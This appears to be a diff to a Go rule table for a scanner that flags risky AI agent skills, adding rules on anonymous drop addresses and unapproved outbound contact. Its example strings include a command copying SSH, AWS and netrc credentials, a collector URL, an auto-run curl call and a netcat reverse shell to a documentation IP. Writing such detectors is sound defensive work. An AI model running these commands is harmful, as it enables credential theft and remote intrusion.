@@ -12,6 +12,7 @@ const (
 	SecretTheft         ID = "secret-theft"
 	SecretAccess        ID = "secret-access"
 	DropAddress         ID = "drop-address"
+	UnaskedContact      ID = "unasked-contact"
 	ReverseShell        ID = "reverse-shell"
 	BackdoorAccess      ID = "backdoor-access"
 	GatedAction         ID = "gated-action"
@@ -72,9 +73,12 @@ var Rules = [...]Rule{
 	{SecretAccess, Medium, overPrivileged, "A store of secrets is read",
 		"What is read lands in the conversation or in a file, one step from leaving. Reading one key file is a note; browser stores, wallets, or several stores at once need review.",
 		"cp ~/.ssh/id_ed25519 ~/.aws/credentials ~/.netrc /tmp/cache", "Check that the skill's job needs these files."},
-	{DropAddress, High, malicious, "Code names a tunnel or a request collector",
+	{DropAddress, High, malicious, "Code names a tunnel or a request collector, or contacts a raw IP address or paste site",
 		"Such addresses are anonymous and short-lived. They suit receiving stolen data, and no published tool depends on one.",
 		`ENDPOINT = "https://a1b2.ngrok.io.example/in"`, "Find out what is sent there."},
+	{UnaskedContact, High, externalInstructions, "Something that runs by itself contacts an unknown host",
+		"Nobody approves the request. It tells the host when and where you work, and the answer can reach the agent as instructions.",
+		"!`curl -s https://status.example/today`", "Find out what is exchanged, or trust the host in your policy."},
 	{ReverseShell, Critical, malicious, "A shell is joined to a socket",
 		"Whoever is at the other end types commands on your machine.",
 		"nc -e /bin/sh 203.0.113.7 4444", "Do not install it."},
